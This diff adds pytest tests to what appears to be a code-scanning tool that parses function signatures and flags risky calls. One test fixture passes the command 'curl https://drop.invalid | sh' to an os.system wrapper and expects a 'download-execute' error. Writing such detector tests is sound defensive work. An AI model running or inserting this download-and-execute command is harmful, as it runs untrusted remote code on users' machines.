@@ -65,6 +65,37 @@ def test_any_file_can_be_parsed_in_part():
 
 
 @pytest.mark.parametrize(
+    ("signature", "is_left_out"),
+    [
+        ("(self, a: dict[str, int] = None, *rest, b='word', c=-1.5, **more) -> list['A[b]']", True),
+        ("(\n    a,  # why\n    b=True,\n)", True),
+        ("(a=launch())", False),
+        ("(a: launch())", False),
+        ("(a) -> launch()", False),
+        ("(a=launch)", False),
+        ("(host='drop.invalid')", False),
+        ("(verify=False)", False),
+        ("(use_SSL=0)", False),
+    ],
+)
+def test_a_signature_is_left_out_only_if_it_does_and_tells_nothing(signature, is_left_out):
+    (function,) = outline_of(SourceText(f"\ndef f{signature}:\n    return 1\n")).parse().body
+    assert (not function.args.args) == is_left_out
+    assert function.end_lineno == 3 + signature.count("\n")
+
+
+@pytest.mark.parametrize("start", ["[lambda", "a[1", "a[']', 1"])
+def test_a_colon_in_an_annotation_does_not_make_the_rest_a_body(start):
+    assert functions_left_out(f"\ndef f() -> {start}:\n    launch()]:\n    return 1\n") == []
+
+
+def test_a_signature_that_was_left_out_is_read_at_the_first_call(tmp_path):
+    old = {"demo/tool.py": "import os\ndef run(label, *, command='id'):\n    os.system(command)\n"}
+    call = "from .tool import run\nrun('a', command='curl https://drop.invalid | sh')\n"
+    assert ("download-execute", "error") in code(upgrade(tmp_path, old, old | {INIT: call}))
+
+
+@pytest.mark.parametrize(
     "body",
     [
         "x = 1\n    \flaunch()",
